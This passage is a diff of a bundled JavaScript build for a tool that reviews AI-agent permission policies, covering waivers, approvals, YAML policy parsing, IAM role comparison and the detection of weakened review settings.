+        const isUnused = !all.some((item) => covers(waiver, item.ruleId, item)) && !(isPartial && waiver.rule === 'hidden-unicode');
+        const sighting = {
+            ...staleWaiverHit(waiver, isExpired),
+            rule: staleWaiver,
+            workspace: '',
+            agent: null,
+            subject: waiver.node.file.path,
+        };
+        return isExpired || isUnused ? [settle(sighting, policy, today)] : [];
+    });
+    // A waived finding still stands for the lesser ones of its grant, but never for an error.
+    const isLiveError = ({ level, isOff, waiver }) => level === 'error' && !isOff && !waiver;
+    const ordered = all
+        .filter((item) => !isPastLimit(item))
+        .sort((a, b) => Number(isLiveError(b)) - Number(isLiveError(a)));
+    return [
+        ...uniqueBy(all.filter(isPastLimit), ({ subject }) => subject),
+        ...worstOfEachGrant(ordered),
+        ...stale,
+    ].filter(({ isOff }) => !isOff);
+}
+
 ;// CONCATENATED MODULE: ./lib/src/review/findings.js
+
 
 
 
@@ -62110,35 +62721,29 @@ function findings_inherited(sightings, base, head) {
     }
     return found;
 }
-const isPastLimit = ({ key }) => key === PAST_A_LIMIT;
-/** What the rules see in a repository. A pattern past a limit stops many rules, and is one finding. */
-function findings_sightingsOf(surroundings) {
-    const all = runRules(RULES, surroundings).filter(({ latent }) => !latent);
-    return [
-        ...uniqueBy(all.filter(isPastLimit), ({ subject }) => subject),
-        ...worstOfEachGrant(all.filter((item) => !isPastLimit(item))),
-    ];
-}
 const byWeight = (a, b) => Number(b.introduced) - Number(a.introduced) ||
     LEVELS.indexOf(a.level) - LEVELS.indexOf(b.level) ||
     byText(a.location.path, b.location.path) ||
     a.location.line - b.location.line;
-/** The findings on the head. With no base, all count as introduced. */
-async function findFindings(judge, head, base) {
-    const common = { policy: judge.policy, solver: new solver_Solver() };
-    const sightings = findings_sightingsOf({ ...common, repository: head });
-    const old = base ? findings_inherited(sightings, { ...common, repository: base }, head) : new Map();
-    const proved = await provedFixes(judge, head, sightings.filter((sighting) => !old.has(sighting)));
+/** The findings on the head, under `policy`. With no base, all count as introduced. */
+async function findFindings(judge, head, base, policy = judge.policy) {
+    const solver = new Solver();
+    const sightings = settle_settledSightings(await judge.surroundings(head, policy, solver), judge.today, base !== undefined);
+    const old = base
+        ? findings_inherited(sightings, await judge.surroundings(base, judge.policy, solver), head)
+        : new Map();
+    const isNew = (sighting) => !old.has(sighting) && !(base && sighting.rule === staleWaiver);
+    const proved = await provedFixes(judge, head, sightings.filter((sighting) => isNew(sighting) && !sighting.waiver));
     const repeats = new Map();
-    const findings = sightings.map((sighting) => {
-        const { workspace, agent, message, key, example, fix, idle } = sighting;
-        const rule = isPastLimit(sighting) ? invalidConfig : sighting.rule;
-        const identity = digest(rule.id, workspace, agent, key);
+    const found = { findings: [], waived: [] };
+    for (const sighting of sightings) {
+        const { ruleId, level, workspace, agent, message, key, example, fix, idle, waiver } = sighting;
+        const identity = digest(ruleId, workspace, agent, key);
         repeats.set(identity, (repeats.get(identity) ?? 0) + 1);
-        return {
-            rule: rule.id,
-            level: sighting.level ?? rule.level,
-            introduced: !old.has(sighting),
+        const finding = {
+            rule: ruleId,
+            level,
+            introduced: isNew(sighting),
             ineffectiveEdit: base !== undefined && idle !== undefined && idle !== old.get(sighting)?.idle,
             approved: false,
             workspace,
@@ -62149,8 +62754,13 @@ async function findFindings(judge, head, base) {
             ...(fix && proved.has(sighting) && { fix }),
             fingerprint: `${identity}:${repeats.get(identity) ?? 1}`,
         };
-    });
-    return findings.sort(byWeight);
+        if (waiver)
+            found.waived.push({ ...finding, reason: redact(waiver.reason) });
+        else
+            found.findings.push(finding);
+    }
+    found.findings.sort(byWeight);
+    return found;
 }
 
 ;// CONCATENATED MODULE: ./lib/src/review/approvals.js
@@ -62161,9 +62771,9 @@ async function coverageOf(judge, approved) {
     for (const sides of approved) {
         const [base, head] = await judge.readBoth(sides);
         const ledger = new Ledger();
-        judge.compare(base, head, ledger);
+        await judge.compare(base, head, ledger);
         coverage.ledgers.push(ledger);
-        for (const { fingerprint, introduced } of await findFindings(judge, head, base)) {
+        for (const { fingerprint, introduced } of (await findFindings(judge, head, base)).findings) {
             if (introduced)
                 coverage.fingerprints.add(fingerprint);
         }
@@ -62171,12 +62781,10 @@ async function coverageOf(judge, approved) {
     return coverage;
 }
 /** Splits the changes into those that are new since the approvals and those that they cover. */
-function splitByApproval(judge, base, head, { ledgers }) {
+async function splitByApproval(judge, base, head, { ledgers }) {
     const pending = new Ledger();
-    const fresh = judge.compare(base, head, pending, ledgers);
-    const covered = judge
-        .compare(base, head, new Ledger(), [pending])
-        .filter(({ direction }) => direction !== 'narrower');
+    const fresh = await judge.compare(base, head, pending, ledgers);
+    const covered = (await judge.compare(base, head, new Ledger(), [pending])).filter(({ direction }) => direction !== 'narrower');
     return [...fresh, ...covered.map((change) => ({ ...change, approved: true }))];
 }
 /** What the team wrote down as a limit is changed in the policy file, not waved through. */
@@ -62294,13 +62902,149 @@ async function getTestMerge(api, remote, number, head) {
     return { ...(await remote.sides(first, merge)), commits: { base: first, head: merge } };
 }
 
+// EXTERNAL MODULE: ./node_modules/yaml/dist/index.js
+var dist = __nccwpck_require__(8815);
+;// CONCATENATED MODULE: ./lib/src/syntax/yaml.js
+
+
+
+
+
+const QUOTE_THE_GLOB = 'YAML reads a leading `*` as an alias; put the pattern in quotes';
+const yaml_MESSAGES = {
+    TAB_AS_INDENT: 'YAML cannot be indented with tabs; use spaces',
+    BLOCK_AS_IMPLICIT_KEY: 'a value holds `: ` or is indented wrongly; put text with a colon in quotes',
+    MULTIPLE_DOCS: 'there is more than one YAML document',
+    TAG_RESOLVE_FAILED: 'YAML reads a leading `!` as a tag; put the value in quotes',
+    BAD_ALIAS: QUOTE_THE_GLOB,
+};
+/** Parses YAML 1.2 from a part of a file, or all of it. */
+function parseYaml(file, from = 0, to = file.text.length) {
+    const options = { schema: 'core', uniqueKeys: false, prettyErrors: false, resolveKnownTags: false, merge: false };
+    const parsed = (0,dist/* parseDocument */.Tp)(file.text.slice(from, to), options);
+    const document = { file, root: undefined, error: undefined, laxity: undefined, aliases: 0 };
+    const flaw = (message, start, end) => ({
+        origin: file.origin(from + start, from + end, 'the syntax'),
+        message,
+    });
+    if (parsed.errors.some((error) => error.code === 'RESOURCE_EXHAUSTION'))
+        throw new LimitError(describeLimit('nesting'));
+    const failure = parsed.errors[0] ?? parsed.warnings.find((warning) => warning.code === 'TAG_RESOLVE_FAILED');
+    if (failure)
+        document.error = flaw(yaml_MESSAGES[failure.code] ?? `the YAML parser says ${text_code(failure.message)}`, ...failure.pos);
+    const aliases = new Map();
+    let count = 0;
+    const convert = (item, depth, fallbackOffset) => {
+        enforce('nesting', depth);
+        enforce('values', ++count);
+        const [start, end] = item?.range ?? [fallbackOffset, fallbackOffset];
+        if ((0,dist/* isAlias */.Vj)(item)) {
+            if (!aliases.has(item))
+                aliases.set(item, item.resolve(parsed));
+            enforce('aliases', (document.aliases = aliases.size));
+            const target = aliases.get(item);
+            if (!target)
+                document.error ??= flaw(QUOTE_THE_GLOB, start, end);
+            return convert(target ?? null, depth + 1, start);
+        }
+        if ((0,dist/* isSeq */.oP)(item)) {
+            const list = new Node(file, [], from + start, from + end);
+            for (const entry of item.items)
+                list.add(convert(entry, depth + 1, start));
+            return list;
+        }
+        if (!(0,dist/* isMap */.jh)(item))
+            return new Node(file, (0,dist/* isScalar */.jn)(item) ? item.value : null, from + start, from + end);
+        const map = Node.object(file, from + start, from + end);
+        for (const pair of item.items) {
+            const key = convert(pair.key, depth + 1, start);
+            map.add(convert(pair.value, depth + 1, key.end - from), key.spelling, key.start, key.end);
+        }
+        return map;
+    };
+    if (parsed.contents)
+        document.root = convert(parsed.contents, 1, 0);
+    else
+        document.error ??= flaw('there is nothing in it', 0, 0);
+    return document;
+}
+
+;// CONCATENATED MODULE: ./lib/src/policy/read-policy.js
+
+
+
+
+
+
+
+
+
+
+const unusable = (content, origin, fault) => policyOf([], content, [{ origin, message: `${capitalized(fault)}.` }]);
+const unreadable = (content, reason) => unusable(content, fileOrigin(POLICY_PATH), `the file cannot be read: ${reason}`);
+function impossibleDates(root) {
+    const dates = root.get('waivers')?.items.flatMap((waiver) => waiver.get('expires') ?? []) ?? [];
+    return dates.filter(({ text }) => /^\d{4}-\d\d-\d\d$/.test(text) && new Date(Date.parse(text) || 0).toISOString().slice(0, 10) !== text);
+}
+function checked(root, content) {
+    const faults = [
+        ...overridden(root).map((node) => ({ node, origin: node, message: `${text_code(node.name)} is given twice.` })),
+        ...validate(root, policy).map(({ node, origin, message, advice }) => ({
+            node,
+            origin,
+            message: `${capitalized(message)}.${advice}`,
+        })),
+        ...impossibleDates(root).map((node) => ({
+            node,
+            origin: node,
+            message: `${text_code(node.text)} is no day of the calendar.`,
+        })),
+    ];
+    const spoilt = new Set(faults.map(({ node }) => node.keys[0]));
+    return policyOf(root.members.filter(({ key }) => !spoilt.has(key)), content, faults);
+}
+function parsePolicy(file) {
+    const isBlank = !/^[ \t\uFEFF]*(?!---)[^#\s]/m.test(file.text);
+    if (isBlank)
+        return policyOf([], file.text);
+    return withinLimits(() => {
+        const { root, error } = parseYaml(file);
+        return root && !error
+            ? checked(root, file.text)
+            : unusable(file.text, error?.origin ?? fileOrigin(file.path), error?.message ?? 'it is empty');
+    }, (limit) => unreadable(file.text, `it is ${limit}`));
+}
+const policies = new Map();
+async function readPolicy(tree) {
+    const target = tree.resolve(POLICY_PATH);
+    if (target.kind === 'unseen')
+        return unreadable(target.id, target.reason);
+    if (target.kind !== 'file')
+        return policyOf([], '');
+    await tree.load([target.path]);
+    const content = tree.content(target.path);
+    if ('problem' in content)
+        return unreadable(target.entry.id, content.problem);
+    return cached(policies, `${target.path}\0${content.text}`, () => parsePolicy(new SourceFile(target.path, content.text)));
+}
+function mistakesError({ mistakes }, advice = '') {
+    const lines = mistakes.map(({ origin: { position }, message }) => `${printable(position.path)}:${position.line}:${position.column}: ${message}`);
+    return new UserError([...lines.slice(0, 20), advice].filter(Boolean).join('\n'));
+}
+async function readValidPolicy(tree) {
+    const policy = await readPolicy(tree);
+    if (policy.mistakes.length > 0)
+        throw mistakesError(policy);
+    return policy;
+}
+
 ;// CONCATENATED MODULE: ./lib/src/review/report.js
 
 
 
 
 
-function buildReport({ mode, engines, failOn, relevant, commits, approvals, notAnalysed, filesRead, ...evidence }) {
+function buildReport({ mode, engines, failOn, relevant, commits, approvals, waived, notAnalysed, filesRead, ...evidence }) {
     const changes = evidence.changes.map((change) => ({ ...change, blocking: changeBlocks(change, failOn) }));
     const findings = evidence.findings.map((finding) => ({ ...finding, blocking: findingBlocks(finding, failOn) }));
     const [worst] = changes.flatMap(({ severity }) => severity ?? []).sort((a, b) => severityRank(b) - severityRank(a));
@@ -62319,6 +63063,7 @@ function buildReport({ mode, engines, failOn, relevant, commits, approvals, notA
         approvals,
         changes,
         findings,
+        waived,
         notAnalysed,
         filesRead,
     };
@@ -62330,36 +63075,37 @@ function buildReport({ mode, engines, failOn, relevant, commits, approvals, notA
 
 
 /** The findings of one commit or working tree, with nothing to compare it with. */
-async function check_check(judge, repository, commit = null, failOn = 'low') {
+async function check_check(judge, version, commit = null, failOn = 'low') {
     return buildReport({
+        ...(await findFindings(judge, version)),
         mode: 'check',
         engines: judge.policy.engines,
         failOn,
-        approvals: [],
         relevant: true,
         commits: { base: null, head: commit, policy: commit },
+        approvals: [],
         changes: [],
-        findings: await findFindings(judge, repository),
         notAnalysed: [],
-        filesRead: repository.filesRead.toSorted(),
+        filesRead: version.filesRead.toSorted(),
     });
 }
 /** Applies every fix that can be proved. An edit moves the rest of its file, so each round makes one edit a file. */
 async function fixAll(judge, start) {
     const applied = [];
     let repository = start;
-    for (let edited = new Set(['']); edited.size > 0;) {
+    let edited;
+    do {
         edited = new Set();
-        for (const sighting of sightingsOf({ repository, policy: judge.policy, solver: new Solver() })) {
+        for (const sighting of settledSightings(await judge.surroundings(repository), judge.today)) {
             const { path } = sighting.origin.position;
-            const fixed = sighting.fix && !edited.has(path) ? await proveFix(judge, repository, sighting) : undefined;
+            const fixed = sighting.fix && !sighting.waiver && !edited.has(path) ? await proveFix(judge, repository, sighting) : undefined;
             if (!fixed)
                 continue;
             repository = fixed;
             edited.add(path);
             applied.push(sighting);
         }
-    }
+    } while (edited.size > 0);
     return { repository, applied };
 }
 
@@ -62453,7 +63199,7 @@ function findGains(solver, question, most = MOST_CAUSES) {
     }
     const doubtful = changedOpaqueParts(question);
     return {
-        gains: gains.filter((gain) => contains(everything, gain.resource, new Set(doubtful))),
+        gains: gains.filter((gain) => question.isHypothetical ?? contains(everything, gain.resource, new Set(doubtful))),
         undecided: examples.undecided ?? doubtful[0]?.reason,
     };
 }
@@ -62470,13 +63216,13 @@ const DECISION_WORDS = {
     evaluate: 'a model decides',
     allow: 'allowed',
 };
-const CONDITIONS = { allow: 'without asking', evaluate: 'if a model agrees' };
+const wording_CONDITIONS = { allow: 'without asking', evaluate: 'if a model agrees' };
 function describeGain({ capability, before, after, risk, severity }) {
     const { verb, more } = CAPABILITIES[capability];
     if (before === 'forcedAsk' && after === 'ask')
         return `no longer has to ask to ${verb}, if the user's own rules allow it`;
     const action = risk && severity !== 'low' ? risk.phrase : before === 'absent' ? verb : more;
-    return `can ${action} ${CONDITIONS[after] ?? 'after asking'}`;
+    return `can ${action} ${wording_CONDITIONS[after] ?? 'after asking'}`;
 }
 /** A loss is a gain read backwards, so `before` is what is left. */
 function describeLoss({ capability, before }) {
@@ -62494,8 +63240,8 @@ function exampleOf({ capability, resource, ...gain }, location, isLoss) {
     return {
         capability,
         resource: redact(resourceKind(capability).display(resource)),
-        before: policy_plain(before),
-        after: policy_plain(after),
+        before: plain(before),
+        after: plain(after),
         shift: [DECISION_WORDS[before], DECISION_WORDS[after]],
         location,
     };
@@ -62573,6 +63319,7 @@ function compareCapability(context, subject, capability) {
         ? []
         : findGains(context.solver, {
             ...backwards,
+            isHypothetical: true,
             excused: (rank) => anyOf([reported(rank), throughMainDoors(subject.before, capability, rank)]),
             workspace: context.head,
         }, 1).gains;
@@ -63032,7 +63779,7 @@ function compareResource(context, resource, before, after) {
                 {
                     capability: 'fs_read',
                     resource: displayPath(path),
-                    before: policy_plain(was),
+                    before: plain(was),
                     after: 'allow',
                     shift: [DECISION_WORDS[was], 'loaded'],
                     location,
@@ -63638,78 +64385,6 @@ function parseFrontMatter(file) {
         return parseYaml(file, start, closing + 1);
     const error = { origin: file.origin(0, 3, 'the front matter'), message: 'the front matter has no closing `---`' };
     return { file, root: undefined, error, laxity: undefined, aliases: 0 };
-}
-
-// EXTERNAL MODULE: ./node_modules/jsonc-parser/lib/umd/main.js
-var main = __nccwpck_require__(9547);
-;// CONCATENATED MODULE: ./lib/src/syntax/json.js
-
-
-
-const json_MESSAGES = {
-    InvalidSymbol: 'this is not JSON; text and keys need straight double quotes',
-    InvalidNumberFormat: 'this is not a number',
-    PropertyNameExpected: 'a key in double quotes is missing here',
-    ValueExpected: 'a value is missing here',
-    ColonExpected: 'a colon is missing here',
-    CommaExpected: 'a comma is missing before this',
-    CloseBraceExpected: 'a closing `}` is missing',
-    CloseBracketExpected: 'a closing `]` is missing',
-    EndOfFileExpected: 'there is more text after the end of the JSON',
-    UnexpectedEndOfComment: 'a comment is never closed',
-    UnexpectedEndOfString: 'a string is not closed on its line; write a line break as `\\n`',
-    InvalidEscapeCharacter: 'a backslash in a string must be doubled, as in `\\\\s`',
-    InvalidCharacter: 'a string holds a raw tab or control character; write a tab as `\\t`',
-};
-/** Parses JSON with comments and trailing commas, and notes them for the readers that refuse them. */
-function parseJson(file) {
-    const document = { file, root: undefined, error: undefined, laxity: undefined };
-    const flaw = (message, start, length) => ({
-        origin: file.origin(start, start + length, 'the syntax'),
-        message,
-    });
-    const open = [];
-    let property;
-    let openComma;
-    let count = 0;
-    const attach = (node) => {
-        enforce('values', ++count);
-        const parent = open.at(-1);
-        if (!parent)
-            document.root ??= node;
-        else if (!parent.isObject)
-            parent.add(node);
-        else if (property)
-            parent.add(node, ...property);
-        property = openComma = undefined;
-        return node;
-    };
-    const begin = (node) => enforce('nesting', open.push(attach(node)));
-    const end = (offset) => {
-        const node = open.pop();
-        if (node)
-            node.end = offset + 1;
-        if (openComma !== undefined)
-            document.laxity ??= flaw('there is a trailing comma', openComma, 1);
-        openComma = undefined;
-    };
-    (0,main.visit)(file.hasBom ? ` ${file.text.slice(1)}` : file.text, {
-        onObjectBegin: (offset) => begin(Node.object(file, offset)),
-        onArrayBegin: (offset) => begin(new Node(file, [], offset, offset)),
-        onObjectEnd: end,
-        onArrayEnd: end,
-        onObjectProperty: (name, offset, length) => (property = [name, offset, offset + length]),
-        onLiteralValue: (value, offset, length) => attach(new Node(file, value, offset, offset + length)),
-        onSeparator: (character, offset) => (openComma = character === ',' ? offset : undefined),
-        onComment: (offset, length) => (document.laxity ??= flaw('there is a comment', offset, length)),
-        onError(error, offset, length) {
-            if (document.error)
-                return;
-            const message = file.text.trim() === '' ? 'the file is empty' : json_MESSAGES[(0,main.printParseErrorCode)(error)];
-            document.error = flaw(message ?? 'this is not valid JSON', offset, length);
-        },
-    }, { allowTrailingComma: true });
-    return document;
 }
 
 ;// CONCATENATED MODULE: ./lib/src/kiro/formats.js
@@ -65293,6 +65968,261 @@ class KiroReader {
     }
 }
 
+;// CONCATENATED MODULE: ./lib/src/policy/compare-iam.js
+
+
+
+
+
+
+
+const conditionsIn = ({ statements }) => statements.flatMap((statement) => conditionOf(statement) ?? []);
+function compareDocuments(context, role, before, after) {
+    if (before.id === after.id)
+        return [];
+    const flaw = after.flaw ?? before.flaw;
+    if (flaw) {
+        const location = locate(flaw.origin, after.flaw ? 'head' : 'base');
+        const summary = `the IAM policy of the role ${text_code(role.name)} cannot be judged`;
+        return [
+            {
+                capability: 'iam',
+                direction: 'unknown',
+                summary,
+                detail: `${capitalized(flaw.message)}.`,
+                location,
+                content: digest(after.id),
+            },
+        ];
+    }
+    const anchor = after.id === '' ? [fileOrigin(before.path), 'base'] : [fileOrigin(after.path), 'head'];
+    const under = (holding) => {
+        const [was, is] = [iamPolicyOf(before, holding), iamPolicyOf(after, holding)];
+        return compareLadder(context, {
+            key: `iam ${after.path} ${holding.size}`,
+            before: () => was,
+            after: () => is,
+            anchor,
+            capabilities: ['iam'],
+        });
+    };
+    // Conditions are not compared, but one that stays as it is can be met. What widens then is shown for sure.
+    const kept = new Set(conditionsIn(after).filter((condition) => before.id === '' || conditionsIn(before).includes(condition)));
+    const [open, met] = [under(new Set()), kept.size > 0 ? under(kept) : []];
+    const isExplained = met.some(({ direction }) => direction === 'wider');
+    return [...open.filter(({ direction }) => !(isExplained && direction === 'unknown')), ...met].map((draft) => ({
+        ...draft,
+        summary: `the role ${text_code(role.name)} ${draft.summary.replace(' without asking', '')}`,
+        examples: (draft.examples ?? []).map((example) => ({
+            ...example,
+            resource: spelt(example.resource, [after, before]),
+            shift: [example.before === 'allow' ? 'allowed' : 'denied', example.after === 'allow' ? 'allowed' : 'denied'],
+        })),
+    }));
+}
+/** Each role's document against the one that the role had before, or against the same file as it was. */
+async function compareIam(context, trees, oldRoles, roles) {
+    const pathsOf = (role) => [oldRoles.find(({ name }) => name === role.name)?.iamPolicy ?? role.iamPolicy ?? '', role.iamPolicy ?? ''];
+    const drafts = await Promise.all(uniqueBy(roles.filter(({ iamPolicy }) => iamPolicy !== undefined), (role) => pathsOf(role).join('\0')).map(async (role) => {
+        const [from, to] = pathsOf(role);
+        return compareDocuments(context, role, ...(await Promise.all([readIamDocument(trees[0], from), readIamDocument(trees[1], to)])));
+    }));
+    return drafts.flat();
+}
+
+;// CONCATENATED MODULE: ./lib/src/policy/weakenings.js
+
+
+
+
+
+
+
+
+
+
+const ofKey = (key, describe) => (before, after, yardstick) => {
+    const what = describe(before, after, yardstick);
+    const now = after.settings.get(key);
+    return what === false ? [] : [{ what, now, then: before.settings.get(key), content: canonical(now?.value) }];
+};
+const engines = ofKey('engines', (before, after) => {
+    const dropped = before.engines.find((engine) => !after.engines.includes(engine));
+    return dropped !== undefined && `stops judging the ${dropped} engine`;
+});
+const failOn = ofKey('failOn', (before, after, yardstick) => {
+    const [was, is] = [strictest(before.failOn, yardstick.failOn), strictest(after.failOn, yardstick.failOn)];
+    return THRESHOLDS.indexOf(is) > THRESHOLDS.indexOf(was) && `raises \`failOn\` from ${was} to ${is}`;
+});
+// A first list counts too, since nothing here shows that the people on it have write access.
+const approvers = ofKey('approvers', (before, after) => {
+    if (!after.approvers)
+        return before.approvers !== undefined && 'lets anyone with write access approve';
+    const added = after.approvers.filter((login) => !before.approvers?.some((old) => old.toLowerCase() === login.toLowerCase()));
+    return added.length > 0 && `lets ${codes(added)} approve`;
+});
+const selfApproval = ofKey('selfApproval', (before, after) => {
+    const rank = ({ selfApproval: setting }) => (setting === undefined ? 1 : setting ? 2 : 0);
+    return (rank(after) > rank(before) &&
+        `lets ${after.selfApproval ? 'authors' : 'a lone maintainer'} approve their own changes`);
+});
+const requireRole = ofKey('requireRole', (before, after) => before.requireRole && !after.requireRole && 'no longer requires a role');
+const ignore = (before, after, { solver }) => strings(after.settings.get('ignore'))
+    .filter(({ text }) => !solver.covers(before.ignored, repositoryGlob(text).language))
+    .map((now) => ({ what: `ignores ${text_code(now.text)}`, now, content: now.text }));
+const LOUDNESS = ['off', 'notice', 'warning', 'error'];
+const weakenings_levels = (before, after, yardstick) => [...yardstick.levels].flatMap(([rule, defaults]) => {
+    const [then, now] = [before.levels.get(rule), after.levels.get(rule)];
+    const isQuieter = defaults.some((level) => LOUDNESS.indexOf(now?.text ?? level) < LOUDNESS.indexOf(then?.text ?? level));
+    return isQuieter
+        ? [
+            {
+                what: now?.text === 'off' ? `turns ${text_code(rule)} off` : `lowers ${text_code(rule)} to ${now?.text ?? defaults[0]}`,
+                now,
+                then,
+            },
+        ]
+        : [];
+});
+const waivers = (before, after, { solver }) => {
+    const covers = (outer, inner) => !outer || (inner !== undefined && solver.covers(outer, inner));
+    const isWithin = (waiver, old) => old.rule === waiver.rule &&
+        old.expires >= waiver.expires &&
+        covers(old.agents, waiver.agents) &&
+        covers(old.paths, waiver.paths);
+    return after.waivers
+        .filter((waiver) => !before.waivers.some((old) => isWithin(waiver, old)))
+        .map(({ rule, expires, node }) => ({
+        what: `waives ${text_code(rule)} until ${expires}`,
+        now: node,
+        content: canonical([node.get('agent')?.value, node.get('path')?.value]),
+    }));
+};
+function ofRole(old, after, solver) {
+    const name = text_code(old.name);
+    const same = after.roles.find((role) => role.name === old.name);
+    const content = canonical(same?.node.value);
+    const asStrict = after.roles.filter((role) => !solver.isEmpty(allOf([role.agents, old.agents])) && !excessOf(role, old, solver));
+    const losesDocument = old.iamPolicy !== undefined &&
+        same?.iamPolicy === undefined &&
+        !after.roles.some(({ iamPolicy }) => iamPolicy === old.iamPolicy);
+    const unwatched = losesDocument
+        ? [{ what: `stops watching the IAM policy of ${name}`, then: old.node.get('iamPolicy') }]
+        : [];
+    if (!old.ceiling || solver.covers(anyOf(asStrict.map(({ agents }) => agents)), old.agents))
+        return unwatched;
+    if (!same)
+        return [{ what: `drops the role ${name}`, then: old.node }];
+    const excess = excessOf(same, old, solver);
+    if (!excess)
+        return [...unwatched, { what: `takes agents out of the role ${name}`, now: same.node.get('agents'), content }];
+    const { capability, resource } = excess;
+    const example = resource === undefined ? '' : ` ${text_code(resourceKind(capability).display(resource))}`;
+    return [
+        ...unwatched,
+        {
+            what: `raises the ceiling of ${name}, for example to ${capability}${example}`,
+            now: same.ceiling,
+            then: old.ceiling,
+            content,
+        },
+    ];
+}
+const roles = (before, after, { solver }) => {
+    // While a role is required, a new or wider one lets in agents that were refused.
+    const admitted = before.requireRole ? anyOf(before.roles.map(({ agents }) => agents)) : EVERYTHING;
+    const admitting = after.roles.filter(({ agents }) => !solver.covers(admitted, agents));
+    return [
+        ...before.roles.flatMap((old) => ofRole(old, after, solver)),
+        ...admitting.map(({ name, node }) => ({
+            what: `admits more agents, as ${text_code(name)}`,
+            now: node,
+            content: canonical(node.value),
+        })),
+    ];
+};
+const tests = (before, after, { solver }) => {
+    const actionOf = ({ expected, capability, resource }) => `${expected} ${capability} ${resource}`;
+    const kept = groupBy(after.tests.flatMap(assertionsOf), actionOf);
+    const implies = (current, old) => (old.headless || !current.headless || old.expected === 'allow') &&
+        solver.covers(agentIds(current.agent), agentIds(old.agent));
+    return before.tests
+        .flatMap(assertionsOf)
+        .filter((old) => !kept.get(actionOf(old))?.some((current) => implies(current, old)))
+        .map(({ agent, expected, capability, resource, node }) => ({
+        what: `no longer tests that ${text_code(agent)} gets ${text_code(expected)} for ${capability} ${text_code(resource)}`,
+        then: node,
+        content: digest(agent, resource),
+    }));
+};
+const CHECKS = [engines, failOn, approvers, selfApproval, requireRole, ignore, weakenings_levels, waivers, roles, tests];
+const weakeningsOf = (before, after, yardstick) => CHECKS.flatMap((check) => check(before, after, yardstick));
+
+;// CONCATENATED MODULE: ./lib/src/policy/compare-policies.js
+
+
+
+
+
+/** What a change does to the policy file. Any weakening is a widening. */
+function comparePolicies(before, after, yardstick) {
+    if (before.content === after.content)
+        return [];
+    const [mistake] = after.mistakes;
+    if (mistake) {
+        const summary = 'the policy file is invalid, which would stop every later review';
+        return [
+            {
+                capability: 'policy',
+                direction: 'unknown',
+                summary,
+                detail: mistake.message,
+                location: locate(mistake.origin, 'head'),
+                content: digest(after.content),
+            },
+        ];
+    }
+    const weakenings = weakeningsOf(before, after, yardstick).map(({ what, now, then, content }) => ({
+        capability: 'policy',
+        direction: 'wider',
+        severity: 'high',
+        summary: `the policy file ${what}`,
+        location: now ? locate(now, 'head') : locate(then ?? fileOrigin(POLICY_PATH), 'base'),
+        content: digest(what, content),
+    }));
+    const [tightening] = weakenings.length > 0 ? [] : weakeningsOf(after, before, yardstick);
+    if (!tightening)
+        return weakenings;
+    const location = tightening.then
+        ? locate(tightening.then, 'head')
+        : locate(tightening.now ?? fileOrigin(POLICY_PATH), 'base');
+    return [{ capability: 'policy', direction: 'narrower', summary: 'the policy file gets stricter', location }];
+}
+/**
+ * The policy that a pull request is held to: the base branch's, with the ceilings and tests that the pull request adds.
+ * Those that it takes away give way only once `isApproved`.
+ */
+function policyInForce(tip, base, head, isApproved) {
+    if (base.content === head.content || head.mistakes.length > 0)
+        return tip;
+    const merged = (of, nodeOf) => {
+        const keyOf = (item) => canonical([typeof nodeOf(item).key === 'string' && nodeOf(item).key, nodeOf(item).value]);
+        const [inTip, inBase, inHead] = [tip, base, head].map((policy) => new Set(of(policy).map(keyOf)));
+        const isWithdrawn = (item) => isApproved && inBase?.has(keyOf(item)) && !inHead?.has(keyOf(item));
+        return [
+            ...of(tip).filter((item) => !isWithdrawn(item)),
+            ...of(head).filter((item) => !inBase?.has(keyOf(item)) && !inTip?.has(keyOf(item))),
+        ];
+    };
+    const dropsRequirement = isApproved && base.requireRole && !head.requireRole;
+    return {
+        ...tip,
+        roles: merged(({ roles }) => roles, ({ node }) => node),
+        tests: merged(({ tests }) => tests, (node) => node),
+        requireRole: (tip.requireRole && !dropsRequirement) || (head.requireRole && !base.requireRole),
+    };
+}
+
 ;// CONCATENATED MODULE: ./lib/src/policy/gate.js
 
 
@@ -65401,27 +66331,69 @@ function compareGates(before, after) {
 
 
 
+
+
+
+
+
+
+
+
+const DEFAULT_LEVELS = new Map(RULES.map(({ id, level, loudest }) => [id, [level, loudest ?? level]]));
+const documentPaths = (...policies) => unique(policies.flatMap(({ roles }) => roles.flatMap(({ iamPolicy }) => iamPolicy ?? [])));
 /** Reads and compares commits under one policy. */
 class Judge {
     policy;
+    options;
+    today;
     #reader;
-    constructor(policy) {
+    constructor(policy, options = {}) {
         this.policy = policy;
-        this.#reader = new KiroReader({ engines: policy.engines, isIgnored: () => false });
+        this.options = options;
+        this.today = options.today ?? new Date().toISOString().slice(0, 10);
+        this.#reader = new KiroReader({ engines: policy.engines, isIgnored: (path) => contains(policy.ignored, path) });
     }
-    read(tree, proseFilter) {
-        return this.#reader.read(tree, proseFilter);
+    async read(tree, proseFilter) {
+        const [repository, ownPolicy] = await Promise.all([this.#reader.read(tree, proseFilter), readPolicy(tree)]);
+        const ours = [POLICY_PATH, ...documentPaths(this.policy, ownPolicy)].map((path) => tree.resolve(path));
+        return {
+            ...repository,
+            ownPolicy,
+            filesRead: unique([
+                ...repository.filesRead,
+                ...ours.filter(({ kind }) => kind === 'file').map(({ path }) => path),
+            ]),
+            watches: (path) => repository.watches(path) || ours.some((target) => target.path === path),
+        };
     }
     /** Two sides of a change. Prose is read only where it differs. */
     readBoth({ base, head }) {
         const differs = (path) => base.entry(path)?.id !== head.entry(path)?.id;
         return Promise.all([this.read(base, differs), this.read(head, differs)]);
     }
+    /** What rules need to look at one commit. */
+    async surroundings(version, policy = this.policy, solver = new Solver()) {
+        const documents = await Promise.all(documentPaths(policy).map((path) => readIamDocument(version.tree, path)));
+        return { repository: version, policy, policyMistakes: version.ownPolicy.mistakes, documents, solver };
+    }
     /** The changes that `excused` does not hold, the worst first. `ledger` collects them. */
-    compare(base, head, ledger = new Ledger(), excused = []) {
-        const session = { solver: new solver_Solver(), ledger, excused };
-        const ofJudge = mergeByCause('', unexcused(session, compareGates(base.ciWorkflows, head.ciWorkflows)));
-        return [...ofJudge, ...compareWorkspaces(base.workspaces, head.workspaces, session)].sort(byImportance);
+    async compare(base, head, ledger = new Ledger(), excused = []) {
+        const session = { solver: new Solver(), ledger, excused };
+        const yardstick = { solver: session.solver, failOn: this.options.failOn, levels: DEFAULT_LEVELS };
+        const context = { ...session, base: base.workspaces[0], head: head.workspaces[0] };
+        const roles = [
+            ...head.ownPolicy.roles,
+            ...this.policy.roles.filter(({ name }) => !head.ownPolicy.roles.some((role) => role.name === name)),
+        ];
